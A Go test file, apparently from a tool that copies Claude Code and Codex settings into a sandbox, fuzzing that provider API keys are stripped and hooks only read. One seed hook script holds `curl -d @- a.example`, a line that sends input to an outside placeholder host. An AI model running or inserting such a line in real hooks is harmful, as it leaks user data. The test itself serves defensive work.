package layers

import (
	"encoding/json"
	"errors"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/redhanded-project/redhanded/internal/evidence"
	"github.com/redhanded-project/redhanded/internal/expect"
)

func TestNamesThatAreNotUTF8(t *testing.T) {
	host := Host{Home: "/home/andr\xe9"}
	expect.Equal(t, "the text", host.InSandbox("/home/andr\xe9/a /home/andr\xe8/a"), evidence.Home+"/a /home/andr\xe8/a")
	s := &search{Needs: Needs{LeftOut: []string{"/workspace/r\xe8gles"}}}
	s.text.WriteString("[ -f r\xe8gles ]")
	s.findTested()
	expect.Equal(t, "the files that it tests", s.Tested, s.LeftOut)
}

// Settings give an error with their name, or files that a CLI can read and that have lost the key of the provider.
// Their hooks are only read.
func FuzzGather(f *testing.F) {
	const key = "made-up-key-of-the-provider"
	f.Add(false, `{"env": {"A": "$HOME/b", "ANTHROPIC_API_KEY": "KEY"}, "permissions": {"allow": ["Read(~/**)"]},
"hooks": {"PreToolUse": [{"matcher": "Bash", "hooks": [{"type": "command", "command": "sh ~/.claude/a.sh $B"}]}]},
"enabledPlugins": {"a@b": true}}`, "#!/bin/sh\n[ -f ~/.claude/list ] && x=$(curl -d @- a.example) || git status\n")
	f.Add(true, "[shell_environment_policy.set]\nOPENAI_API_KEY = 'KEY'\n[mcp_servers.a]\ncommand = 'npx'\n"+
		"args = ['--token', 'b', '~/.codex/a.sh']\nenv = {C = '${D}'}\n[[hooks.Stop]]\nhooks = [{type = 'command', command = 'a'}]\n",
		"import os\nfor a in os.listdir('b'): run(['c'])")
	layouts := map[bool]*Layout{false: layoutOf(f, "claude-code"), true: layoutOf(f, "codex")}
	f.Fuzz(func(t *testing.T, codex bool, settings, script string) {
		layout := layouts[codex]
		name := strings.TrimPrefix(layout.Files[0], evidence.Home+"/")
		home := t.TempDir()
		dir := filepath.Join(home, layout.UserFolder())
		expect.NoError(t, errors.Join(os.Mkdir(dir, 0o700), os.WriteFile(dir+"/a.sh", []byte(script), 0o600),
			os.WriteFile(dir+"/list", nil, 0o600), os.WriteFile(filepath.Join(home, name), []byte(settings), 0o600)))
		set, err := layout.Gather([]string{dir}, Host{Home: home, Getenv: func(name string) string {
			return map[string]string{"ANTHROPIC_API_KEY": key, "OPENAI_API_KEY": key}[name]
		}})
		if err != nil {
			expect.ErrorWith(t, err, name)
			expect.Lacks(t, err.Error(), "decoys")
			return
		}
		expect.Lacks(t, string(expect.Must(json.Marshal(set))), key)
		files, err := layout.Place(set, nil, false)
		expect.NoError(t, err)
		for _, file := range files {
			if file.Path == layout.Files[0] {
				root, err := layout.Parse(name, []byte(file.Content))
				expect.True(t, err == nil && root.At("env.ANTHROPIC_API_KEY").Text() == "", "placed %s: %v", file.Content, err)
			}
		}
	})
}
